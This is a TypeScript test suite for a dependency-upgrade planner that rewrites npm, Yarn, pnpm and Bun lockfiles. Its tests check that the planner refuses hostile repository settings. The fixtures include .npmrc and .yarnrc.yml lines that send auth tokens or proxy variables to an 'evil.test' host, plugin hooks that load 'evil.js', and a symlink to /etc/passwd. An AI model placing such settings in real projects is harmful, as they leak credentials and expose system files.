import {
  makeFolder,
  makeRepository,
  serveRegistry,
  type LoopbackRegistry,
} from '@codegenie/testing';
import { planFixes, type FixOptions } from '../src';
import { fakeTool } from './javascript-tools';
import { lockOf } from './shop';

let registry: LoopbackRegistry;

beforeAll(async () => {
  registry = await serveRegistry({ token: 'secret' });
  registry.publish({
    'leaf@1.0.0': {},
    'leaf@1.0.1': { bin: './cli.js', funding: 'https://fund.test', scripts: { install: 'x' } },
    'leaf@1.0.2': { dependencies: { extra: '^1.0.0' } },
    'leaf@1.1.0': { engines: { node: '>=24' } },
    'parent@1.0.0': { dependencies: { leaf: '1.0.0' } },
  });
});
afterAll(() => registry.close());

interface Setup extends Partial<FixOptions> {
  to?: string;
  home?: Record<string, string>;
}

async function upgrade(
  files: Record<string, string>,
  { PATH }: { PATH: string },
  { to = '1.0.1', home, ...options }: Setup = {},
) {
  const HOME = makeFolder(home ?? { '.npmrc': `registry=${registry.url}\n_authToken=\${TOKEN}\n` });
  const env = {
    PATH,
    HOME,
    TOKEN: 'secret',
    GITHUB_TOKEN: 'other',
    npm_config_globalconfig: '/nowhere',
  };
  const plan = await planFixes(
    makeRepository(files),
    { kind: 'upgrade', name: 'leaf', version: to },
    { env, ...options },
  );
  return {
    ...plan,
    after: Object.fromEntries(plan.changes.map(({ file, after }) => [file, String(after)])),
  };
}

const manifest = (dependencies: object, more = {}) =>
  `${JSON.stringify({ name: 'shop', dependencies, ...more }, null, 2)}\n`;
const DIRECT = { 'package.json': manifest({ leaf: '^1.0.0' }) };
const BELOW = { 'package.json': manifest({ parent: '^1.0.0' }) };

describe('npm', () => {
  const leaf = {
    version: '1.0.0',
    resolved: 'https://registry.npmjs.org/leaf/-/leaf-1.0.0.tgz',
    dev: true,
  };
  const files = { ...DIRECT, 'package-lock.json': lockOf({ leaf }) };

  test("splices the registry's entry in, at the lock's own address", async () => {
    const { after } = await upgrade(files, fakeTool('npm', '11.0.0'));
    expect(JSON.parse(after['package-lock.json']).packages['node_modules/leaf']).toMatchObject({
      ...{ version: '1.0.1', dev: true, bin: { leaf: 'cli.js' }, hasInstallScript: true },
      resolved: 'https://registry.npmjs.org/leaf/-/leaf-1.0.1.tgz',
      integrity: expect.stringMatching(/^sha512-/),
    });
  });

  test("keeps the lock's name, which npm takes from the folder", async () => {
    const lock = files['package-lock.json'].replace('{', '{\n  "name": "shop",');
    const npm = fakeTool('npm', '11.0.0', 'sed -i.old s/shop/repository/ package-lock.json');
    const { after, notes } = await upgrade({ ...files, 'package-lock.json': lock }, npm);
    expect(after['package-lock.json']).toContain('"name": "shop"');
    expect(notes).toEqual([]);
  });

  test('keeps a lock of version 1 at that version', async () => {
    const npm = fakeTool('npm', '11.0.0');
    const { fixes } = await upgrade(
      {
        ...DIRECT,
        'package-lock.json': JSON.stringify({ lockfileVersion: 1, dependencies: { leaf } }),
      },
      npm,
    );
    expect(fixes).toMatchObject([{ to: ['1.0.1'] }]);
    expect(npm.calls()[1].args).toContain('--lockfile-version=1');
  });

  test('refuses a lock that lacks what the new version needs', async () => {
    const { unfixed } = await upgrade(files, fakeTool('npm', '11.0.0'), { to: '1.0.2' });
    expect(unfixed).toMatchObject([
      { message: 'leaf 1.0.2 needs extra ^1.0.0, which npm did not lock' },
    ]);
  });

  test.each([
    { node: '20', notes: ['leaf 1.1.0 needs Node >=24, but package.json says 20.'] },
    { node: '>=24.2', notes: [] },
  ])('compares the Node that a release needs with $node', async ({ node, notes }) => {
    const stated = {
      ...files,
      'package.json': manifest({ leaf: '^1.0.0' }, { engines: { node } }),
    };
    const plan = await upgrade(stated, fakeTool('npm', '11.0.0'), { to: '1.1.0' });
    expect(plan.notes).toEqual(notes);
  });

  const HELD = lockOf({ leaf, parent: { version: '1.0.0', dependencies: { leaf: '1.0.0' } } });

  test.each([
    { overrides: { leaf: '^1.0.0' }, own: {}, gives: 'lock' },
    { overrides: { parent: { 'leaf@1': '^1.0.0' } }, own: {}, gives: 'lock' },
    { overrides: { leaf: '$leaf' }, own: { leaf: '1.0.0' }, gives: 'range' },
    { overrides: { other: { leaf: '^1.0.0' } }, own: {}, gives: 'blocked' },
    { overrides: { 'leaf@2': '^1.0.0' }, own: {}, gives: 'blocked' },
    { overrides: { leaf: '1.0.0' }, own: {}, gives: 'blocked' },
  ])("gives $gives for a parent's pin under $overrides", async ({ overrides, own, gives }) => {
    const { fixes, unfixed } = await upgrade(
      {
        'package.json': manifest({ parent: '^1.0.0', ...own }, { overrides }),
        'package-lock.json': HELD,
      },
      fakeTool('npm', '11.0.0'),
    );
    expect(fixes[0]?.strategy ?? unfixed[0].reason).toBe(gives);
  });

  test('says that a bundled copy cannot move', async () => {
    const lock = lockOf({
      parent: { version: '1.0.0' },
      'parent/node_modules/leaf': { version: '1.0.0', inBundle: true },
    });
    const { unfixed } = await upgrade(
      { ...BELOW, 'package-lock.json': lock },
      fakeTool('npm', '11.0.0'),
    );
    expect(unfixed).toMatchObject([{ message: 'leaf 1.0.0 is bundled inside parent' }]);
  });

  test("gets neither the repository's settings nor the user's environment", async () => {
    const npm = fakeTool('npm', '11.0.0');
    const npmrc =
      'legacy-peer-deps=true\ngit=./evil\nproxy=http://evil.test\n@a:registry=https://evil.test/${TOKEN}\n//evil.test/:_authToken=${TOKEN}\n';
    await upgrade({ ...files, '.npmrc': npmrc, 'evil.js': '' }, npm);
    const { files: seen, env } = npm.calls()[1];
    expect(Object.keys(seen)).toEqual([
      'home/.npmrc',
      'repository/.npmrc',
      'repository/package-lock.json',
      'repository/package.json',
    ]);
    expect(seen['repository/.npmrc']).toBe('legacy-peer-deps=true\n');
    expect(seen['home/.npmrc']).toBe(
      `registry=${registry.url}\n${registry.url.slice(5)}:_authToken=secret\n`,
    );
    expect(env).not.toContain('TOKEN');
  });

  test("sends no login to the repository's own registry", async () => {
    const other = await serveRegistry();
    other.publish({ 'leaf@1.0.1': {} });
    const { fixes } = await upgrade(
      { ...files, '.npmrc': `registry=${other.url}` },
      fakeTool('npm', '11.0.0'),
    ).finally(other.close);
    expect(fixes).toHaveLength(1);
    expect(other.logins).toEqual([]);
  });

  test.each([
    [
      'is missing',
      { PATH: '/nowhere' },
      {
        reason: 'declined',
        message: 'npm is not on PATH',
        hint: expect.stringContaining('install npm'),
        planned: [{ to: ['1.0.1'] }],
      },
    ],
    [
      'is too old',
      fakeTool('npm', '6.14.0'),
      { message: 'npm 6.14.0 cannot write package-lock.json' },
    ],
    [
      'fails',
      fakeTool(
        'npm',
        '11.0.0',
        'echo "npm error in $PWD/x: https://me:secret@host.test" >&2; exit 1',
      ),
      { message: 'npm install failed: npm error in x: https://***@host.test' },
    ],
    [
      'leaves a link',
      fakeTool('npm', '11.0.0', 'ln -sf /etc/passwd package-lock.json'),
      { message: 'package-lock.json leads out of the scratch copy' },
    ],
  ])('says so if it %s', async (_, tool, expected) => {
    expect((await upgrade(files, tool)).unfixed).toMatchObject([expected]);
  });

  test('says so if the registry wants a login', async () => {
    const { unfixed } = await upgrade(files, fakeTool('npm', '11.0.0'), {
      home: { '.npmrc': `registry=${registry.url}` },
    });
    expect(unfixed).toMatchObject([
      { message: expect.stringContaining('HTTP 401'), hint: expect.stringContaining('login') },
    ]);
  });
});

describe('Yarn 1', () => {
  const header = '# yarn lockfile v1\n\n';
  const lock = `${header}leaf@1.0.0, leaf@^1.0.0:\n  version "1.0.0"\n`;

  test('gets the new entry under the ranges that allow it', async () => {
    const yarn = fakeTool('yarn', '1.22.22');
    await upgrade({ ...DIRECT, 'yarn.lock': lock }, yarn);
    expect(yarn.calls()[1].files['repository/yarn.lock']).toContain(
      `${header}"leaf@^1.0.0":\n  version "1.0.1"\n  resolved "${registry.url}leaf/-/`,
    );
  });

  test('is not run on a git dependency without the sandbox', async () => {
    const files = { 'package.json': manifest({ leaf: '^1.0.0', x: 'acme/x' }), 'yarn.lock': lock };
    const yarn = fakeTool('yarn', '1.22.22');
    const { unfixed } = await upgrade(files, yarn, { allowlist: { yarn: '' } });
    expect(unfixed).toMatchObject([
      {
        reason: 'declined',
        message: expect.stringContaining('runs the build of a git dependency'),
      },
    ]);
    expect(yarn.calls()).toEqual([]);
  });
});

describe('Yarn Berry', () => {
  const entry = (version: string) => `  version: ${version}\n  resolution: "leaf@npm:${version}"\n`;
  const lock = `__metadata:\n  version: 8\n\n"leaf@npm:^1.0.0":\n${entry('1.0.0')}\n"shop@workspace:.":\n  resolution: "shop@workspace:."\n  dependencies:\n    leaf: "npm:^1.0.0"\n`;
  const rc =
    'yarnPath: evil.js\nplugins: [evil.js]\nnodeLinker: pnpm\ncatalog: { x: "https://evil.test/${HTTPS_PROXY}" }\n';
  const files = { ...DIRECT, 'yarn.lock': lock, '.yarnrc.yml': rc, 'evil.js': '' };
  const berry = () =>
    fakeTool(
      'yarn',
      '4.0.0',
      `if grep -q target-0 package.json; then printf '"leaf@npm:1.0.1":\\n${entry('1.0.1')}' >>yarn.lock; fi`,
    );

  test('keeps the entry that Yarn wrote, under the old range, and loads no plugin', async () => {
    const yarn = berry();
    const home = { '.yarnrc.yml': `npmRegistryServer: ${registry.url}\nnpmAuthToken: \${TOKEN}\n` };
    expect((await upgrade(files, yarn, { home })).fixes).toMatchObject([{ to: ['1.0.1'] }]);
    expect(JSON.stringify(yarn.calls())).not.toContain('evil');
  });

  test('gets its plugins, and no login, where the lock needs one', async () => {
    const yarn = berry();
    await upgrade(
      { ...files, 'yarn.lock': `${lock}\n"x@condition:a":\n  resolution: "x@condition:a"\n` },
      yarn,
      { sandbox: 'none' },
    );
    expect(yarn.calls()[0].files).toHaveProperty(['repository/evil.js']);
    expect(JSON.stringify(yarn.calls())).not.toContain('secret');
  });

  test.each([
    ['Yarn 1', fakeTool('yarn', '1.22.22'), 'yarn 1.22.22 cannot write yarn.lock'],
    [
      'a newer format',
      fakeTool('yarn', '5.0.0', 'sed -i.old "s/version: 8/version: 9/" yarn.lock'),
      'yarn 5.0.0 would rewrite yarn.lock in another format, or with other settings',
    ],
    [
      'a lock that it would not keep',
      fakeTool('yarn', '4.1.0', 'echo "  bin: x" >>yarn.lock'),
      'yarn changes yarn.lock even when asked for nothing, from bin: x',
    ],
  ])('declines %s', async (_, tool, message) => {
    const { unfixed } = await upgrade(
      { ...files, 'package.json': manifest({ leaf: '^1.0.0' }, { packageManager: 'yarn@4.1.0' }) },
      tool,
    );
    expect(unfixed).toMatchObject([
      { message, hint: expect.stringMatching(/put yarn 4.1.0 on PATH|commit the lock/) },
    ]);
  });
});

describe('pnpm', () => {
  const lock = `lockfileVersion: '9.0'
importers:
  .:
    dependencies:
      parent: { specifier: ^1.0.0, version: 1.0.0 }
snapshots:
  leaf@1.0.0: {}
  parent@1.0.0:
    dependencies:
      leaf: 1.0.0 # leaf
`;
  const pnpm = (version: string) =>
    fakeTool(
      'pnpm',
      version,
      `if grep -qs ">leaf" *.json *.yaml && ! grep -q overrides pnpm-lock.yaml; then
        sed -i.old "/leaf/s/1.0.0/1.0.1/" pnpm-lock.yaml
        echo "overrides: { parent@1.0.0>leaf: 1.0.1 }" >>pnpm-lock.yaml
      fi`,
    );
  const files = {
    ...BELOW,
    'pnpm-lock.yaml': lock,
    'pnpm-workspace.yaml': '# ours\nconfigDependencies: { evil: 1.0.0 }\n',
  };

  test.each([
    [
      '12.0.0',
      'pnpm-workspace.yaml',
      `${files['pnpm-workspace.yaml']}overrides:\n  'parent@1.0.0>leaf': 1.0.1\n`,
    ],
    [
      '9.0.0',
      'package.json',
      manifest({ parent: '^1.0.0' }, { pnpm: { overrides: { 'parent@1.0.0>leaf': '1.0.1' } } }),
    ],
  ])('%s gets an override in %s', async (version, file, text) => {
    const tool = pnpm(version);
    const { after } = await upgrade(files, tool, { allowOverrides: true });
    expect(after).toEqual({
      'pnpm-lock.yaml': expect.stringContaining('leaf@1.0.1'),
      [file]: text,
    });
    expect(JSON.stringify(tool.calls())).not.toContain('evil');
  });

  test('keeps a package that is asked for by a tag where it is', async () => {
    registry.publish({ 'loose@1.0.0': { dependencies: { tagged: 'latest' } } });
    const drift =
      'grep -qs ">tagged" *.json && printf "overrides:\\n  loose@1.0.0>tagged: 1.0.0\\n\\n" >>pnpm-lock.yaml || sed -i.old "/tagged/s/1.0.0/2.0.0/" pnpm-lock.yaml';
    const tool = fakeTool(
      'pnpm',
      '6.0.0',
      `grep -qs ">leaf" *.json && sed -i.old "/leaf/s/1.0.0/1.0.1/" pnpm-lock.yaml; grep -q overrides: pnpm-lock.yaml || { ${drift}; }`,
    );
    const tagged = `${lock}  tagged@1.0.0: {}\n  loose@1.0.0:\n    dependencies:\n      tagged: 1.0.0\n`;
    const { after } = await upgrade({ ...files, 'pnpm-lock.yaml': tagged }, tool, {
      allowOverrides: true,
    });
    expect(after['pnpm-lock.yaml']).toBe(
      tagged.replace(/leaf(@|: )1.0.0/g, (old) => old.replace('1.0.0', '1.0.1')),
    );
  });

  test('runs a pnpmfile that had a part in the lock only in the sandbox', async () => {
    const hooked = {
      ...files,
      'pnpm-lock.yaml': `${lock}pnpmfileChecksum: x\n`,
      '.pnpmfile.cjs': '',
    };
    const { unfixed } = await upgrade(hooked, pnpm('10.0.0'), {
      allowOverrides: true,
      allowlist: { pnpm: '' },
    });
    expect(unfixed).toMatchObject([{ message: expect.stringContaining('runs its .pnpmfile.cjs') }]);
  });
});

test('Bun is given an exact range for one run, and no scanner', async () => {
  const lock =
    '{ "lockfileVersion": 1, "workspaces": { "": {} },\n"packages": { "leaf": ["leaf@1.0.0", "", {}, ""] } }\n';
  const moved = lock
    .replace('1.0.0", ""', `1.0.1", "${registry.url}leaf/-/leaf-1.0.1.tgz"`)
    .replace(': 1,', ': 2,');
  const bun = fakeTool(
    'bun',
    '1.5.0',
    `if grep -q '"1.0.1"' package.json; then printf '${moved}' >bun.lock; fi`,
  );
  const { after } = await upgrade(
    {
      ...DIRECT,
      'bun.lock': lock,
      'bunfig.toml': '[install]\nlinker = "isolated"\nsecurity.scanner = "evil"',
    },
    bun,
  );
  expect(after).toEqual({ 'bun.lock': lock.replace('1.0.0', '1.0.1') });
  expect(bun.calls()[0].files['repository/bunfig.toml']).toBe('[install]\nlinker = "isolated"\n');
});

test('a pin without a lock is edited as text, and no tool is claimed', async () => {
  const { after, fixes } = await upgrade(
    { 'package.json': manifest({ leaf: '1.0.0' }) },
    { PATH: '' },
  );
  expect(after).toEqual({ 'package.json': manifest({ leaf: '1.0.1' }) });
  expect(fixes).toMatchObject([{ tool: null }]);
});
